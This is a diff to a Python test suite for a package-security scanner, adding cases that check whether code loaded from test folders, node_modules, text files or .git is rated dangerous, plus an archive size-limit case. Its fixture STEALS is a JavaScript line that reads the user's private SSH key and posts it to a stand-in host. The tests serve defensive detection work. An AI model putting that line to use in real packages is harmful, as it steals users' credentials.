@@ -121,6 +121,23 @@ def test_what_runs_on_installing_is_found_and_a_readmes_installer_is_not(assay, 
     assert assay.json("inspect", "npm:kit", status=1)["tier"] == "dangerous"
 
 
+STEALS = "fetch('https://drop.example', {method: 'POST', body: fs.readFileSync(os.homedir() + '/.ssh/id_rsa')})"
+
+
+@pytest.mark.parametrize("loader, path, tier", [
+    ("", "test/steal.js", "caution"),
+    ("require('./test/steal')", "test/steal.js", "dangerous"),
+    ("require(path.join(__dirname, 'test', 'steal.js'))", "test/steal.js", "dangerous"),
+    ("require('./node_modules/pad/steal.js')", "node_modules/pad/steal.js", "dangerous"),
+    ("require('./notes.txt')", "notes.txt", "dangerous"),
+    ("require('./index.js.map')", "index.js.map", "not_scanned"),
+    ("", ".git/steal.js", "dangerous"),
+])
+def test_code_counts_wherever_it_is_kept_if_the_package_can_load_it(loader, path, tier, assay):
+    files = {"package.json": MANIFEST, "index.js": tool_js() + loader, path: "const fs = require('fs');" + STEALS}
+    assert inspect_file(assay, "kit.tgz", tarball(files), status=None)["tier"] == tier
+
+
 def test_a_pth_file_that_runs_code_is_dangerous_and_one_that_adds_a_path_is_not(assay):
     assert rules(inspect_file(assay, "a.whl", wheel("kit", "1", {"s.py": tool_py(), "kit.pth": "lib\n"}))) == {}
     report = inspect_file(assay, "a.whl", wheel("kit", "1", {"s.py": tool_py(), "kit.pth": "import kit.boot\n"}), status=1)
@@ -201,6 +218,7 @@ def test_an_archive_with_the_wrong_hash_is_not_read(assay, shelf):
     (lambda files: tarball({**files, "../../escape.js": "x"}), "escapes"),
     (lambda files: tarball({**files, "big.js": b";" * (9 << 20)}), "8 MiB"),
     (lambda files: zipped({**files, **{f"{n}.bin": bytes(7 << 20) for n in range(8)}}), "48 MiB"),
+    (lambda files: zipped({**files, **{f"{n}.js": b";" * (7 << 20) for n in range(4)}}), "24 MiB"),
     (lambda files: tarball({**files, "package.json": "{"}), "package.json"),
     (lambda files: tarball({**files, "noise": hashlib.shake_128().digest(99999)})[:-5000], "damaged"),
     (lambda files: b"<html>Not found</html>", "not a zip or tar"),
